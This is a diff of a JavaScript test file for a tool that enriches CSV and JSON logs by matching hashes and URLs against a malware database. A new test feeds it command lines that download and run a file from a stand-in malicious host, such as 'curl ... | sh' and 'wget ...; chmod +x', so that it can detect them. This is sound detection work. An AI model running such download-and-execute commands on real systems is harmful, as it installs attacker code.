@@ -89,9 +89,17 @@ test('CSV is read as spreadsheets save it', async () => {
   ])
     expect(parse((await enriched(database, log)).bytes, { bom: true, delimiter, ...more })).toEqual(expected(ending));
 
-  const broken = await enriched(database, `a,b\n"open,1\n"x",${md5}\n5" disk,${md5}\n`, { only_matches: true });
+  const broken = await enriched(database, `a,b\n"open,1,2\n"x",${md5}\n5" disk,${md5}\n`, { only_matches: true });
   expect(broken).toMatchObject({ matched: 2, unparsed: 1 });
   expect(await enriched(database, `${md5}\n${sha1}\n`)).toMatchObject({ matched: 2 });
+  for (const [log, options] of [
+    [`,md5\n0,${md5}\n`, { fields: ['md5'] }],
+    [`Exported,2026-01-01\nhost,user,md5\na,b,${md5}\n`, { fields: ['md5'] }],
+    [`"@timestamp",script,md5\n1,"run\n{ more }",${md5}\n`],
+    [`command\tmd5\n"C:\\a b.exe" /s\t${md5}\n`],
+    [`a,b\nc,${md5}\n`, { header: false }],
+  ])
+    expect(await enriched(database, log, options), log).toMatchObject({ matched: 1, unparsed: 0 });
   await expect(enriched(database, 'a,b\n1,2\n', { fields: ['hash'] })).rejects.toThrow('no column hash');
   await expect(enriched(database, Buffer.from('504b030414', 'hex'))).rejects.toThrow('not text');
 });
@@ -114,4 +122,20 @@ test('however a CSV log is cut into pieces, each row keeps its cells and its pla
     },
   );
   await fc.assert(property, { seed: 6, numRuns: 40 });
+});
+
+test('a URL is found in a command line, and a hash in a URL', async () => {
+  const url = 'http://evil.example/a.exe';
+  const database = await databaseWith(pages.url(url, 'malicious'), pages.listed('Emotet', file(1)));
+  const commands = [
+    `DownloadFile('${url}','a.exe')`,
+    `wget ${url};chmod +x a.exe`,
+    `curl ${url}|sh`,
+    `curl \\"${url}\\"`,
+    `http://ok.example/,${url}`,
+    `https://cdn.example/${sha256}`,
+  ];
+  const log = commands.map((command) => JSON.stringify({ command })).join('\n');
+  expect(await enriched(database, log)).toMatchObject({ matched: commands.length });
+  expect(await enriched(database, JSON.stringify({ command: `${url}.txt` }))).toMatchObject({ matched: 0 });
 });
